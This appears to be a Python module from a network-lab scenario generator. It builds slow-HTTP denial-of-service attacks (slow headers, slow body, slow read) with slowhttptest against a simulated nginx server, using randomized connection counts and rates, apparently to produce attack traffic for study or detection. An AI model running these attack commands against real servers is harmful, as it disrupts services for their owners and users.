"""Holding a web server's connections with slowhttptest."""

from functools import partial

from export.lab import servers
from export.lab.attacks.setting import add_bystanders, attacker_and_victim, surround
from export.lab.dice import Dice
from export.lab.scene import Attack, Scenario, Scene


def slow_http(scene: Scene, dice: Dice, part: str) -> None:
    attacker, victim = attacker_and_victim(scene, dice, most_ms=300)
    accompanied = surround(scene, dice, intensity=0.5)
    count = dice.count("connections", 50, 500)
    room = count * 3 // 4 if dice.chance("exhausted", 0.25) else 4096
    site = servers.nginx(victim, dice, tls=dice.chance("tls", 0.2), most_connections=room)
    if accompanied:
        add_bystanders(scene, dice, site)
    interval_s, seconds = dice.count("interval_s", 1, 10), dice.count("attack_s", 22, 38)
    if part == "read":
        window = dice.count("window_bytes", 16, 1024)
        mode = ["-X", "-w", window // 2, "-y", window, "-n", interval_s, "-z", dice.count("read_bytes", 5, 256)]
        mode += ["-u", site.url(servers.DOWNLOADS[0])]
    else:
        mode = ["-H" if part == "headers" else "-B", "-i", interval_s, "-x", dice.count("field_bytes", 4, 48)]
        mode += ["-s", 8192, "-u", site.url("/" if part == "headers" else "/submit")]
    rate = dice.count("connections_per_s", max(10, count // 10), 300)
    command = ["slowhttptest", *mode, "-c", count, "-r", rate, "-l", seconds, "-p", 5, "-v", 1]
    run = partial(attacker.run, command, stop_after_s=seconds + 5)
    scene.attack = Attack(attacker.address, [victim.address], run, least_packets=3 * count)


SCENARIOS = [
    Scenario(f"slow-{part}", "dos", f"slow-{part}", 4, partial(slow_http, part=part))
    for part in ("headers", "body", "read")
]
